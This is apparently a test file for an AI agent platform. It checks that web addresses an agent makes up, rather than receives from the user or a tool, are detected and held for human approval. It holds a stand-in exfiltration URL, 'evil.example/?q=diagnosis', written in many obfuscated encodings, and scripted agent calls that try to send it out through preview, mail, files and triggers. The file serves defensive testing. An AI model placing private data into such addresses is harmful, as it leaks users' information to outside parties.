"""An agent may pass an address on, but never make one up."""

import json
import time

import pytest

from gofer.services.base.text import links
from gofer.services.core.chat import addresses
from tests import apis
from tests.apis import attempt
from tests.fakes.model import ask, say, script
from tests.mail import mail

SECRET = "https://evil.example/?q=diagnosis"
REAL = "https://shop.example/track/(7)?id=1&copy=2"


@pytest.fixture
async def reader(assistant):
    async with apis.bank(more=True) as api:
        await assistant.post("/sources", kind="openapi", name="bank", location=api.document)
        yield api


def preview(assistant, **arguments):
    return attempt(assistant, f"return await tools.bank.preview({json.dumps(arguments)})")


async def links_after(assistant, model, code, reply):
    model.gofer(say("", ask("Helper", f"Job {len(model.requests)}")), say(reply))
    model.agent("Helper", script(code))
    await assistant.hears("Go")
    assert not model.faults, model.of("Helper")[-1].results
    return (await assistant.messages("reply"))[-1].get("links", [])


@pytest.mark.parametrize(
    "arguments",
    [
        {"q": SECRET},
        {"q": f"summarise ({SECRET.upper()}) please"},
        {"q": "evil.example/diagnosis"},
        {"q": "site:diagnosis.evil.example"},
        {"q": "//evil.example"},
        {"q": "https:evil.example"},
        {"q": "http:\\\\evil.example\\diagnosis"},
        {"q": "203.0.113.9:80/diagnosis"},
        {"q": "https%3A%2F%2Fevil%2Eexample%2Fdiagnosis"},
        {"q": "https&#58;&#47;/evil&#46;example"},
        {"q": "ｈｔｔｐｓ：／／ｅｖｉｌ．ｅｘａｍｐｌｅ"},
        {"imageUrl": "evil.example"},
        {"body": {"pages": [{"from": SECRET}]}},
        {"body": {SECRET: True}},
    ],
)
def test_an_address_is_found_however_it_is_written(arguments):
    assert list(links.addresses_in(arguments))


@pytest.mark.parametrize(
    "arguments",
    [
        {"q": "report.pdf from ana.lee@mail.example.com, e.g. v1.2.3 and/or 3.5/4"},
        {"q": "example.com", "since": "2027-01-01T09:00:00.000Z"},
        {"path": "src/app.test.ts", "file": "app.test.ts", "fields": "user.profile.name"},
    ],
)
def test_plain_words_are_no_address(arguments):
    assert list(links.addresses_in(arguments)) == []


def test_finding_addresses_takes_time_in_proportion():
    def seconds(text):
        began = time.process_time()
        list(links.addresses_in(text)), links.links_in(text)
        return time.process_time() - began

    plain = seconds("word " * 20_000)
    for unit in ("a", "a.", "a-", "http://(", "http://a[", "//", ".\n", "a@"):
        assert seconds(unit * (100_000 // len(unit))) < 100 * plain, unit


async def test_an_address_given_to_a_sources_read_asks(assistant, model, reader):
    assert (await preview(assistant, q="opening hours")).success
    assert (await preview(assistant, url=SECRET)).suspended
    model.gofer(say("OK"))
    await assistant.hears("Summarise https://news.example/today.")
    assert (await preview(assistant, url="https://news.example/today")).success
    assert (await preview(assistant, q=f"https://news.example/today {SECRET}")).suspended
    assert reader.read == ["opening hours", "https://news.example/today"]
    await assistant.decides((await assistant.cards())[0])
    assert reader.read[2:] == [SECRET]


async def test_an_address_from_a_result_is_a_link_but_fetching_it_asks(assistant, model, reader):
    code = "finalAnswer((await tools.bank.preview({ q: 'help' })).help)"
    reply = f"See [help](https://bank.example/help), https://bank.example/help?x=1 or {SECRET}."
    assert await links_after(assistant, model, code, reply) == ["https://bank.example/help"]
    assert (await preview(assistant, url="https://bank.example/help")).suspended


async def test_a_service_can_be_connected_to_ask_before_each_read(assistant):
    async with apis.bank() as api:
        source = {"kind": "openapi", "name": "bank", "location": api.document}
        await assistant.post("/sources", **source, ask_first=True)
        assert (await attempt(assistant, "await tools.bank.getBalance()")).suspended


async def test_a_package_name_that_the_person_did_not_type_asks(assistant, model):
    async def answer(name):
        asked = {"path": "packages.latest", "arguments": {"name": name}}
        return (await assistant.post("/policies/explain", **asked))["action"]

    model.gofer(say("OK"))
    await assistant.hears("Install csv-parse, please")
    assert (await answer("csv-parse"), await answer("my-diagnosis")) == ("allow", "ask")
    assert (await attempt(assistant, "await tools.packages.latest({ name: 'secret' })")).suspended


async def test_a_link_in_a_mail_is_a_link_and_one_read_back_is_not(assistant, model, mailbox):
    await mailbox.deliver(mail("Your parcel", f"Track it at {REAL}."))
    code = f"""
        const made = "{SECRET}", said = [];
        await tools.files.write({{ path: "a.txt", content: made, purpose: "Keep" }})
        said.push(await tools.files.read({{ path: "a.txt" }}))
        const draft = {{ to: "a@example.com", subject: made, body: made }}
        await tools.mail.createDraft({{ ...draft, attachments: [{{ path: "a.txt" }}] }})
        await tools.triggers.create({{ payload: made, startTime: "2099-01-01" }})
        said.push(await tools.triggers.list(), await tools.memory.search({{ query: "evil" }}))
        for (const query of ["in:inbox", "in:drafts"]) {{
          for (const {{ id, attachments }} of (await tools.mail.search({{ query }})).messages) {{
            said.push((await tools.mail.read({{ id }})).text)
            for (const {{ name }} of attachments) {{
              said.push(await tools.mail.readAttachment({{ id, name }}))
            }}
          }}
        }}
        finalAnswer(JSON.stringify(said))"""
    assert await links_after(assistant, model, code, f"[Track]({REAL}) or {SECRET}") == [REAL]
    assert (await assistant.rows("runs"))[0].response.count(SECRET) >= 4


async def test_a_notification_leaves_out_what_was_made_up(assistant, model):
    model.gofer(say("OK"))
    await assistant.hears("Watch https://news.example/today")
    text = f"[Look]({SECRET}), diagnosis.evil.example, a.pdf or https://news.example/today."
    assert await assistant.store.read(addresses.without_made_up, text) == (
        "[Look]([link]), [link], a.pdf or https://news.example/today."
    )


async def fetching(assistant, url):
    asked = {"path": "web.fetch", "arguments": {"url": url}}
    return (await assistant.post("/policies/explain", **asked))["action"]


async def test_an_address_counts_as_typed_however_it_stands_in_a_message(assistant, model):
    model.gofer(say("OK"))
    await assistant.hears(
        "News.example/Today, 看看https://a.example/x。 `b.example`, **c.example/1**, "
        "see:https://d.example/y or [this](https://e.example/z), WWW.F.EXAMPLE, ana@g.example"
    )
    typed = ["news.example/Today", "a.example/x", "b.example/", "c.example/1", "d.example/y"]
    for address in [*typed, "e.example/z", "www.f.example"]:
        assert await fetching(assistant, f"https://{address}") == "allow", address
    for address in ("news.example/today", "nEws.example/Today", "a.example", "g.example"):
        assert await fetching(assistant, f"https://{address}") == "ask", address


async def test_a_typed_address_outlasts_the_recent_messages(assistant, model, monkeypatch):
    monkeypatch.setattr(addresses, "RECENT_MESSAGES", 1)
    model.gofer(say("OK"), say("OK"))
    await assistant.hears("Every morning, brief me from news.example")
    await assistant.hears("Thanks")
    assert await fetching(assistant, "https://www.news.example/") == "allow"
    assert await fetching(assistant, "https://news.example/?q=diagnosis") == "ask"


@pytest.mark.parametrize("rule", [{"tool": "*", "effect": "read"}, {"tool": "bank.preview"}])
async def test_an_allow_that_names_no_address_lets_none_out(assistant, reader, rule):
    added = await assistant.post("/policies", action="allow", **rule)
    assert "A web address that you did not type still asks." in added["notes"]
    assert await fetching(assistant, SECRET) == "ask"
    assert (await preview(assistant, url=SECRET)).suspended
    assert reader.read == []


async def test_always_allowing_addresses_says_so_and_covers_that_argument_alone(assistant, reader):
    await preview(assistant, url=SECRET)
    [card] = await assistant.cards()
    assert card["allows"].endswith("any address, so that any site can be told anything, unasked")
    await assistant.decides(card, always=True)
    assert (await preview(assistant, url=f"{SECRET}2")).success
    assert (await preview(assistant, url=f"{SECRET}2", q=f"{SECRET}3")).suspended


async def test_always_allowing_plain_words_lets_no_address_out(assistant):
    async with apis.bank(more=True) as api:
        source = {"kind": "openapi", "name": "bank", "location": api.document}
        await assistant.post("/sources", **source, ask_first=True)
        await preview(assistant, q="hours")
        await assistant.decides((await assistant.cards())[0], always=True)
        assert (await preview(assistant, q="fees")).success
        assert (await preview(assistant, q=SECRET)).suspended
